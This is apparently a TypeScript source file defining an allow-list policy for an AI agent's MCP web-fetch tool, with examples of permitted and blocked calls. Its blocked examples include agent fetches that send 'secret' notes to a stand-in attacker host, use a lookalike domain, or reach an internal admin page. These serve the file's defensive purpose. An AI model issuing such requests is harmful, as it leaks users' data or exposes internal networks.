// The ready policy for mcp-server-fetch.
import { z } from "zod";
import { checked } from "../../../src/options.js";
import type { ReadyPolicy } from "../../../tools/ready-policy.js";
import { content, policyFor, type McpExamples, type McpTool, type Server } from "./server.js";

/** Options of {@link fetchPolicy}. */
export interface FetchPolicyOptions {
  /** Globs of URLs that need no asking, such as `"https://docs.acme.com/*"`. Their hosts can read what a URL holds. */
  allow?: readonly string[];
  /** Lets the agent follow a page's links within a site that the user named. */
  sameSite?: boolean;
}

const OPTIONS = z.strictObject({
  allow: z.array(z.string().min(1)).default([]),
  sameSite: z.boolean().default(false),
});

export function fetchServer(options: FetchPolicyOptions = {}): Server {
  const url = { type: "url", ...checked(OPTIONS, options, "fetchPolicy") } as const;
  // The server cuts the page after it has fetched it, so no site sees the other arguments.
  return { policy: "fetchPolicy", gate: { fetch: { args: { url, ...content("max_length start_index raw") } } } };
}

/**
 * For the tool of `mcp-server-fetch`. A URL can carry data out, or reach a host inside your network, so the agent
 * fetches only one that trusted text gives or that `allow` lists. No page is trusted.
 *
 * @example
 * const { gate, sources } = fetchPolicy(await client.getTools("web"), { allow: ["https://docs.acme.com/*"] });
 */
export function fetchPolicy(tools: readonly McpTool[], options?: FetchPolicyOptions): ReadyPolicy {
  return policyFor(fetchServer(options), tools);
}

const request = "Summarise https://news.example.com/today.";

/** What {@link fetchPolicy} means, in examples. */
export const FETCH_EXAMPLES: McpExamples<FetchPolicyOptions> = {
  options: { allow: ["https://docs.example.org/*"] },
  runs: [
    { request, tool: "fetch", args: { url: "https://news.example.com/today" } },
    { request, tool: "fetch", args: { url: "https://news.example.com/today", start_index: 5000, raw: true } },
    { request, tool: "fetch", args: { url: "https://docs.example.org/guide/start" } },
  ],
  held: [
    { request, tool: "fetch", args: { url: "https://evil.test/collect?notes=secret" } },
    { request, tool: "fetch", args: { url: "https://news.example.com/today?notes=secret" } },
    { request, tool: "fetch", args: { url: "https://docs.example.org.evil.test/guide" } },
    { request, tool: "fetch", args: { url: "http://intranet.test/admin" } },
  ],
};
